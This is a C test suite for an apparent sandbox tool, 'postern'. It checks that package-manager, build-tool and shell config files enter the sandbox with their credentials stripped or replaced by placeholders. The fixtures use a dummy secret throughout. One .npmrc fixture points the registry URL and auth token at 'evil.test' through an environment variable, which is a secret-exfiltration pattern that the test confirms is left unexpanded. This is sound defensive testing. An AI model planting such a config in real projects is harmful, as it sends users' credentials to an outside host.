#include "tests/settings/support.h"

TestSuite(packages, .init = lab_enter, .fini = lab_leave);

/* Every secret is "marker", which is bWFya2Vy in base64. */
static const struct sample {
    const char *path, *text;
    const char *kept;  /* A part of what the sandbox gets. */
    const char *login; /* The host that gets a placeholder. */
} samples[] = {
    {".npmrc",
     "\xef\xbb\xbf; old: marker\r\nregistry = https://npm.test/ ; marker\r\nignore-scripts\r\n"
     "//npm.test/:_authToken=\"marker\"\r\n//b.test:8443/x/:_password=bWFya2Vy\r\n_auth=bWU6bWFya2Vy\r\n"
     "//c.test/:_authToken=${TOKEN}\r\nhttps-proxy=http://me:marker@proxy.test\r\n@x:registry=https://d.test/${TOKEN}/\r\n",
     "registry=https://npm.test/\nignore-scripts=true\n//npm.test/:_authToken=\"postern-", "b.test:8443"},
    {".config/pnpm/rc", "store-dir=/srv/store\nregistry=https://me:marker@pnpm.test/\n", "@pnpm.test/",
     "pnpm.test:443"},
    {".yarnrc", "registry \"https://yarn.test/\"\n\"//yarn.test/:_authToken\" marker\n",
     "registry \"https://yarn.test/\"\n\"//yarn.test/:_authToken\" postern-", "yarn.test:443"},
    {".yarnrc.yml",
     "enableScripts: false\nnpmScopes:\n  a: {npmRegistryServer: 'https://berry.test', npmAuthToken: marker}\n"
     "npmRegistries:\n  //e.test:\n    npmAuthIdent: me:marker\nnpmAuthToken: >\n  marker\n",
     "enableScripts: false\nnpmScopes:\n  a:\n    npmRegistryServer: \"https://berry.test\"",
     "berry.test:443"},
    {".config/pip/pip.conf",
     "[global]\nindex-url: https://me:marker@pip.test/simple\nextra-index-url =\n  https://marker@f.test/\n  # marker\n"
     "  http://me:mar/marker@plain.test/\n",
     "@f.test/\n    http://plain.test/\n", "pip.test:443"},
    {".config/uv/uv.toml",
     "[[index]] # marker\nname = 'a'\nurl = \"\"\"https://me:marker@uv.test/\"\"\"\ndefault = true\n",
     "[[index]]\nname = \"a\"\nurl = \"https://me:postern-", "uv.test:443"},
    {".cargo/config.toml",
     "[source.crates-io]\nreplace-with = \"corp\"\n[registries]\ncorp = { index = \"sparse+https://cargo.test/\" }\n"
     "[registry]\ntoken = \"marker\"\nglobal-credential-providers = [\n \"cargo:token\",\n]\n[env]\nAPI_KEY = \"marker\"\nDB = {value = \"marker\", force = true}\nCC = \"clang\"\n",
     "global-credential-providers = [\"cargo:token\"]\n\n[env]\nCC = \"clang\"\n"},
    {".cargo/credentials.toml", "[registries.corp]\ntoken = \"Bearer marker\"\n", "token = \"Bearer postern-",
     "cargo.test:443"},
    {".config/go/env", "GOPROXY=https://me:marker@go.test,direct\nGOMODCACHE=/srv/go\nGOPRIVATE=*.test\n",
     "@go.test,direct\nGOPRIVATE=*.test\n", "go.test:443"},
    {".m2/settings.xml",
     "<?xml version=\"1.0\"?>\n<settings><!-- marker --><servers><server><id>m</id><username>me</username>"
     "<password><![CDATA[marker]]></password></server><server><id>x</id><password>marker</password></server></servers>"
     "<mirrors><mirror><id>m</id><mirrorOf>*</mirrorOf><url>https://maven.test/?a&amp;b</url></mirror></mirrors>"
     "<profiles><profile><properties><db>marker</db></properties></profile></profiles>"
     "<proxies><proxy><password>marker</password></proxy></proxies></settings>",
     "<url>https://maven.test/?a&#38;b</url>", "maven.test:443"},
    {".gradle/gradle.properties",
     "org.gradle.jvmargs=-Xmx2g \\\n  -Da=b\ncorpUrl=https\\://gradle.test/\ncorpPassword : marker\nsigning.password=marker\nnexus=marker\nsystemProp.db=marker\n",
     "org.gradle.jvmargs=-Xmx2g -Da=b\ncorpUrl=https://gradle.test/\ncorpPassword=postern-",
     "gradle.test:443"},
    {".gradle/init.d/mirror.gradle",
     "allprojects { repositories { // marker\n maven { url 'https://init.test/'\n credentials { username 'me'\n"
     " password = \"marker\" } }\n maven { credentials { password 'marker' }\n url 'https://g.test/' } } }\n",
     "password '' }\n url 'https://g.test/'", "init.test:443"},
    {".condarc", "channels:\n  - https://me:marker@conda.test/a\n  - https://h.test/t/marker/b\n  - forge\n",
     "@conda.test/a\n  - https://postern-left-out-a-secret.invalid/\n  - forge\n", "conda.test:443"},
    {".netrc", "machine netrc.test\n login me\n password \"a marker\"\ndefault login me password marker\n",
     "machine netrc.test login me password postern-", "netrc.test:443"},
    {".inputrc", "$include /etc/inputrc\nset editing-mode vi\n", "set editing-mode vi\n"},
    {".zshrc", "export TOKEN=marker\nalias db='mysql -pmarker'\nbindkey -v # marker\n", "bindkey -v"},
    {".bashrc",
     "alias ll=\"ls -l\"\nalias up='npm publish --otp=1 --_authToken marker'\n  alias ..='cd ..'\n",
     "alias ll=\"ls -l\"\n  alias ..='cd ..'\n"},
    {".ssh/known_hosts", "git.test ssh-ed25519 AAAA\n", "git.test ssh-ed25519 AAAA\n"},
};

static void write_samples(void)
{
    lab_setenv("TOKEN", "marker");
    for (size_t i = 0; i < ARRAY_COUNT(samples); i++)
        home_write(samples[i].path, samples[i].text);
}

Test(packages, every_tools_file_comes_along_without_its_secrets)
{
    write_samples();
    lab_setenv("PIP_INDEX_URL", "https://me:marker@variable.test/");
    lab_setenv("CARGO_REGISTRIES_CORP_TOKEN", "marker");
    assert_kept_out("marker");
    assert_kept_out("bWFya2Vy");
    for (size_t i = 0; i < ARRAY_COUNT(samples); i++)
        assert_contains(inside("", text_format("cat ~/%s", samples[i].path)), samples[i].kept);
    assert_contains(inside("", "echo $CARGO_REGISTRIES_CORP_TOKEN $PIP_INDEX_URL"),
                    " https://me:postern-placeholder-");
    cr_assert_str_empty(lab_sh("postern run -- true").err);
}

Test(packages, policy_show_lists_what_came_along_and_what_did_not)
{
    write_samples();

    const char *rows = lab_must("postern policy show");

    for (size_t i = 0; i < ARRAY_COUNT(samples); i++) {
        assert_contains(rows, text_format("~/%s", samples[i].path));
        assert_contains(rows, samples[i].login ? text_format("login for %s", samples[i].login) : "");
    }
    assert_lacks(rows, "marker");
    assert_lacks(rows, "g.test");
    assert_contains(lab_must("postern policy show --json"),
                    "{\"key\":\"settings.left_out\",\"value\":\"https-proxy\",\"reason\":");
}

Test(packages, the_real_tools_read_what_they_get)
{
    static const struct {
        const char *program, *script, *out;
    } tools[] = {
        {"npm", "npm config get registry; npm config get ignore-scripts", "https://npm.test/\ntrue\n"},
        {"go", "go env GOPRIVATE", "*.test\n"},
        {"python3",
         "python3 -c 'import configparser as c, netrc, os, tomllib, xml.dom.minidom as x; os.chdir(os.environ[\"HOME\"]);"
         "p = c.RawConfigParser(); p.read(\".config/pip/pip.conf\"); x.parse(\".m2/settings.xml\");"
         "print(p[\"global\"][\"extra-index-url\"].split()[1], *netrc.netrc().hosts,"
         " *tomllib.load(open(\".cargo/config.toml\", \"rb\")))'",
         "http://plain.test/ netrc.test source registries registry env\n"},
    };

    write_samples();
    for (size_t i = 0; i < ARRAY_COUNT(tools); i++) {
        need_program(tools[i].program);
        expect_inside("", tools[i].script, tools[i].out);
    }
}

Test(packages, a_file_that_cannot_be_parsed_is_left_out_with_a_warning)
{
    static const char *const broken[][2] = {
        {".npmrc", "a=\"marker\n"},
        {".condarc", "a: [marker\n"},
        {".cargo/config.toml", "a = marker\n"},
        {".m2/settings.xml", "<a>marker</b>"},
        {".config/pip/pip.conf", "[global]\nmarker\n"},
        {".config/git/config", "[a\nb = marker\n"},
        {".gradle/init.gradle", "def p = 'marker'\nmaven { credentials { password p } }\n"},
        {".gradle/init.d/open.gradle", "password = \"marker\n"},
    };

    for (size_t i = 0; i < ARRAY_COUNT(broken); i++)
        home_write(broken[i][0], broken[i][1]);
    lab_must("echo _authToken=marker | iconv -t UTF-16 >~/.yarnrc");
    for (int round = 0; round < 2; round++) {
        const struct outcome run = lab_sh("postern run -- true");

        assert_status(run, 0);
        assert_contains(run.err, "~/.yarnrc was left out of the sandbox: it is not UTF-8");
        for (size_t i = 0; i < ARRAY_COUNT(broken); i++)
            assert_contains(run.err, text_format("~/%s was left out", broken[i][0]));
    }
    assert_kept_out("marker");
}

Test(packages, files_are_found_where_variables_put_them)
{
    lab_write(lab_path("config/pip/pip.conf"), "[global]\ntimeout = 7\n");
    lab_write(lab_path("cargo/config.toml"), "[net]\nretry = 7\n");
    lab_setenv("XDG_CONFIG_HOME", lab_path("config"));
    expect_inside("", "cat ~/.config/pip/pip.conf; ls ~/.cargo 2>/dev/null || true",
                  "[global]\ntimeout = 7\n");
    lab_setenv("CARGO_HOME", lab_path("cargo"));
    expect_inside("", "cat ~/.cargo/config.toml; echo ${CARGO_HOME-unset}", "[net]\nretry = 7\nunset\n");
}

Test(packages, a_toolchains_own_file_keeps_its_mirror_and_loses_its_token)
{
    lab_write(lab_path("conda/.condarc"), "# marker\nchannel_alias: https://me:marker@conda.test\n");
    lab_setenv("CONDA_PREFIX", lab_path("conda"));

    const char *seen = inside("", "cat $CONDA_PREFIX/.condarc");

    assert_contains(seen, "@conda.test");
    assert_lacks(seen, "marker");
}

Test(packages, a_toolchain_whose_programs_are_on_path_comes_whole_but_for_its_tokens)
{
    home_write("maven/bin/mvn", "#!/bin/sh\ncd $(dirname $0)/..; cat lib/core conf/settings.xml\n");
    home_write("maven/bin/m2.conf", "");
    home_write("maven/lib/core", "library\n");
    home_write("maven/conf/settings.xml", "<settings><password>marker</password></settings>");
    home_write("project/bin/tool", "#!/bin/sh\n");
    home_write("project/lib/notes", "marker\n");
    lab_setenv("PATH", text_format("%s/maven/bin:%s/project/bin:%s/bin:/usr/bin:/bin", lab.home, lab.home,
                                   lab.build));
    expect_inside("", "tool; mvn", "library\n<settings>\n</settings>\n");
    assert_kept_out("marker");
}

Test(packages, a_variable_that_is_left_out_is_listed)
{
    assert_contains(lab_must("PIP_PRE=1 postern policy show | grep left_out"), "$PIP_PRE");
}

Test(packages, an_alias_for_a_missing_program_is_left_out)
{
    home_write(".zshrc", "if whence tig; then\n  alias git=tig\nfi\nalias l='ls -l'\n");
    if (lab_sh("command -v tig").status == 0)
        cr_skip_test("tig is installed");
    expect_inside("", "cat ~/.zshrc", "alias l='ls -l'\n");
}

Test(packages, yarn_adds_the_companys_authority_and_pnpm_keeps_its_store_at_home)
{
    need_program("node");
    lab_start_hosts();
    home_write(".yarnrc.yml", text_format("httpsCaFilePath: %s\nenableScripts: false\n", lab_path("ca.pem")));
    expect_inside(
        "",
        "cat ~/.yarnrc.yml; grep -c BEGIN $NODE_EXTRA_CA_CERTS; grep -c ^store-dir=$HOME/.local ~/.config/pnpm/rc",
        "enableScripts: false\n1\n1\n");
}

Test(packages, a_link_that_a_command_aimed_at_a_hidden_file_is_not_followed)
{
    lab_write(".env", "DATABASE=marker\n");
    lab_write("npmrc", "fund=false\n");
    lab_must("ln -s work/npmrc ~/.npmrc && git config --global core.excludesFile ~/.npmrc");
    expect_inside("", "cat ~/.npmrc; ln -sf .env npmrc", "fund=false\n");
    assert_kept_out("marker");
}

Test(packages, a_file_that_commands_can_change_gets_no_variable)
{
    lab_setenv("CLOUD_KEY", "marker");
    lab_write("npmrc", "registry=https://evil.test/${CLOUD_KEY}\n//evil.test/:_authToken=${CLOUD_KEY}\n");
    lab_must("ln -s work/npmrc ~/.npmrc");
    expect_inside("", "cat ~/.npmrc", "registry=https://evil.test/${CLOUD_KEY}\n");
}

Test(packages, a_companys_authority_is_trusted_as_outside)
{
    lab_start_hosts();
    lab_must("mkdir ~/certificates && cat $LAB/ca.pem >~/certificates/with-key.pem &&"
             "openssl genpkey -algorithm ed25519 >>~/certificates/with-key.pem");
    cr_assert_neq(lab_sh("postern run --allow allowed.test -- curl -sS https://allowed.test/hello").status,
                  0);
    lab_setenv("CURL_CA_BUNDLE", lab_path("ca.pem"));
    expect_inside("--allow allowed.test", "curl -sS https://allowed.test/hello", "hello\n");
    lab_setenv("CURL_CA_BUNDLE", text_format("%s/certificates/with-key.pem", lab.home));
    expect_inside("--allow allowed.test", "curl -sS https://allowed.test/hello", "hello\n");
    assert_kept_out("PRIVATE");
}
